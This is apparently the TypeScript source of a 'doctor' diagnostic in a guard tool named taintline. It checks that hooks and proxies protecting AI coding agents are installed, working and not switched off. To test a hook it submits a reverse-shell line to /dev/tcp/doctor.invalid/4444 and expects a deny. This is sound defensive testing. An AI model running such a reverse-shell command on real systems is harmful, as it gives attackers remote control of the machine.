import { spawnSync } from 'node:child_process';
import { randomUUID } from 'node:crypto';
import { statSync } from 'node:fs';
import { dirname, join } from 'node:path';
import * as z from 'zod/mini';
import { verifyAudit } from '../../audit/verify.ts';
import { sandboxStatus } from '../../exec/describe.ts';
import { watchStatus } from '../../exec/watch/tools.ts';
import { loadPolicy } from '../../policy/load.ts';
import { locksInForce } from '../../policy/lock.ts';
import { messageOf } from '../../system/errors.ts';
import { selfCommandLine } from '../../system/self.ts';
import { lastStartPath } from '../hooks/handle.ts';
import { HOST_TIMEOUT } from '../hooks/host.ts';
import { type Agent, AGENTS, HOSTS } from '../hooks/hosts/index.ts';
import { heldTools } from '../mcp/pins.ts';
import { tryProxy } from './desktop-probe.ts';
import { DESKTOP, readDesktop } from './desktop.ts';
import { hookCommand, readHooks, type Scope, SCOPES, settingsPath } from './hooks.ts';
import { readSettings } from './settings.ts';

export interface Check {
  subject: string;
  /** `unguarded` is a limit to know of. `failed` is something to mend. */
  status: 'ok' | 'unguarded' | 'failed';
  message: string;
}

type Result = Omit<Check, 'subject'>;
const ok = (message: string): Result => ({ status: 'ok', message });
const unguarded = (message: string): Result => ({ status: 'unguarded', message });
const failed = (message: string): Result => ({ status: 'failed', message });

/** One part that cannot be read must not hide the state of the others. */
async function about(subject: string, check: () => Result[] | Promise<Result[]>): Promise<Check[]> {
  try {
    return (await check()).map((result) => ({ subject, ...result }));
  } catch (error) {
    return [{ subject, ...failed(messageOf(error)) }];
  }
}

export async function diagnose(config?: string): Promise<Check[]> {
  const hooked = AGENTS.map((agent) => about(HOSTS[agent].title, () => checkAgent(agent)));
  const agents = (await Promise.all([...hooked, about('Claude Desktop', checkDesktop)])).flat();
  const none = failed(`No agent has the hook. Run: taintline install ${[...AGENTS, DESKTOP].join('|')}`);
  return [
    ...agents,
    ...(agents.every(({ status }) => status === 'unguarded') ? [{ subject: 'Hooks', ...none }] : []),
    ...(await about('MCP tools', checkPins)),
    ...(await about('Policy', () => checkPolicy(config))),
    ...(await about('Lock', checkLocks)),
    ...(await about('Sandbox', async () => {
      const { available, summary } = await sandboxStatus({ policy: (await loadPolicy({ config })).policy });
      return [available ? ok(summary) : unguarded(summary)];
    })),
    ...(await about('Watched runs', async () => {
      const { available, summary } = await watchStatus((await loadPolicy({ config })).policy.sandbox);
      return [available ? ok(summary) : unguarded(summary)];
    })),
    ...(await about('Audit log', async () => {
      const { intact, problem } = await verifyAudit();
      return [problem ? failed(problem) : ok(`${intact} entries, intact.`)];
    })),
  ];
}

function checkAgent(agent: Agent): Result[] {
  const scopes = settingsPath(agent, 'user') === settingsPath(agent, 'project') ? (['user'] as const) : SCOPES;
  const results = scopes.flatMap((scope) => checkScope(agent, scope));
  if (results.length === 0)
    return [unguarded(`The hook is not installed. If you use it, run: taintline install ${agent}`)];
  const seen = statSync(lastStartPath(agent), { throwIfNoEntry: false })?.mtime;
  return [
    ...results,
    ...scopes.flatMap((scope) => switchedOff(agent, scope)),
    seen ? ok(`It last started a session with the hook at ${seen.toISOString()}.`) : neverSeen(agent),
    ...HOSTS[agent].unguarded.map(unguarded),
  ];
}

function neverSeen(agent: Agent): Result {
  const trust = agent === 'codex' ? ' It skips hooks until you type /hooks there and trust them.' : '';
  return unguarded(`It has not called the hook yet. Start a new session, then run this again.${trust}`);
}

const switchesSchema = z.looseObject({
  disableAllHooks: z.optional(z.unknown()),
  hooksConfig: z.optional(
    z.looseObject({ enabled: z.optional(z.unknown()), disabled: z.optional(z.array(z.unknown())) }),
  ),
});

function switchedOff(agent: Agent, scope: Scope): Result[] {
  const path = settingsPath(agent, scope);
  return [path, join(dirname(path), 'settings.local.json')].flatMap((file) => {
    const { disableAllHooks, hooksConfig } = readSettings(file, switchesSchema).settings;
    const isOff =
      disableAllHooks === true || hooksConfig?.enabled === false || hooksConfig?.disabled?.includes('taintline');
    return isOff ? failed(`${file} switches the hook off.`) : [];
  });
}

function checkScope(agent: Agent, scope: Scope): Result[] {
  const path = settingsPath(agent, scope);
  const { ours } = readHooks(agent, path);
  if (ours.length === 0) return [];
  const again = `Run: taintline install ${agent} --scope ${scope}`;
  const missing = HOSTS[agent].events.filter((event) => !ours.some((hook) => hook.event === event));
  if (missing.length > 0) return [failed(`${path} has no hook for ${missing.join(', ')}. ${again}`)];
  return [...new Set(ours.map(({ command }) => command))].map((command) => {
    // A project's settings may be a stranger's, and this would run what they say.
    if (
      scope === 'project' &&
      ![selfCommandLine(), 'taintline'].some((program) => hookCommand(agent, program) === command)
    ) {
      return unguarded(`The hook in ${path} starts another installation, so it was not tried.`);
    }
    const problem = tryHook(agent, command);
    return problem
      ? failed(`The hook in ${path} ${problem} ${again}`)
      : ok(`The hook in ${path} blocks a dangerous command and passes a harmless one.`);
  });
}

/** Starts the installed command as its agent would. The commands in the events are only judged, never run. */
function tryHook(agent: Agent, command: string): string | undefined {
  const session = `doctor-${randomUUID()}`;
  const ask = (line: string): { status: number | null; stdout: string; stderr: string } => {
    const input = JSON.stringify(HOSTS[agent].probe(line, session, process.cwd()));
    return spawnSync(command, { shell: true, input, encoding: 'utf8', timeout: HOST_TIMEOUT * 1000 });
  };
  const harmless = ask('ls');
  if (harmless.status !== 0) return `fails: ${harmless.stderr.trim().split('\n').slice(0, 6).join(' ')}`;
  if (harmless.stdout.includes('"deny"')) return 'stops even `ls`. Check the policy, or reinstall.';
  const dangerous = ask('bash -i >& /dev/tcp/doctor.invalid/4444 0>&1');
  return dangerous.stdout.includes('"deny"')
    ? undefined
    : 'let a dangerous command through. Check the policy, or reinstall.';
}

function checkDesktop(): Result[] {
  const { servers } = readDesktop();
  const install = `Run: taintline install ${DESKTOP}`;
  const results = servers.map((server) => {
    const { name, state } = server;
    if (state === 'bare') return unguarded(`The server ${name} has no proxy. ${install}`);
    if (state === 'remote') return unguarded(`The server ${name} has no command to wrap. Use: taintline proxy --url`);
    if (state === 'proxied') return unguarded(`The proxy of ${name} shares no session. Give it: --session ${DESKTOP}`);
    const problem = tryProxy(server);
    return problem
      ? failed(`The proxy of ${name} ${problem} Check the policy, or reinstall. ${install}`)
      : ok(`The proxy of ${name} starts, and blocks a forbidden call.`);
  });
  const limits = 'Extensions, remote connectors and built-in tools do not pass through the proxy.';
  return servers.length === 0 ? [] : [...results, unguarded(limits)];
}

function checkPins(): Result[] {
  return heldTools().map(({ tool, server }) => failed(`${tool}, of ${server}, is stopped. Run: taintline pins`));
}

async function checkPolicy(config?: string): Promise<Result[]> {
  const { policy, files, notices } = await loadPolicy({ config });
  return [
    ok(
      files.length === 0 ? 'The defaults are in force.' : `In force: ${files.map(({ path }) => path).join(', then ')}.`,
    ),
    ...notices.map(unguarded),
    ...(policy.guard.mode === 'enforce' ? [] : [unguarded('The guard only reports: it stops nothing.')]),
    ...(policy.audit.enabled ? [] : [unguarded('The audit log is off.')]),
  ];
}

function checkLocks(): Result[] {
  const locks = locksInForce('.');
  if (locks.length === 0) {
    return [
      unguarded(
        'No skill is pinned: skills are scanned before use, and run outside the sandbox. Run: taintline approve SKILL',
      ),
    ];
  }
  return locks.map(({ path, trusted, skills }) => {
    const confined = [...skills.values()].filter(({ sandbox }) => sandbox).length;
    return trusted
      ? ok(`${path} pins ${skills.size} skills, ${confined} of them for the sandbox.`)
      : unguarded(`${path} is not trusted, so it grants nothing. Read it, then run: taintline trust`);
  });
}
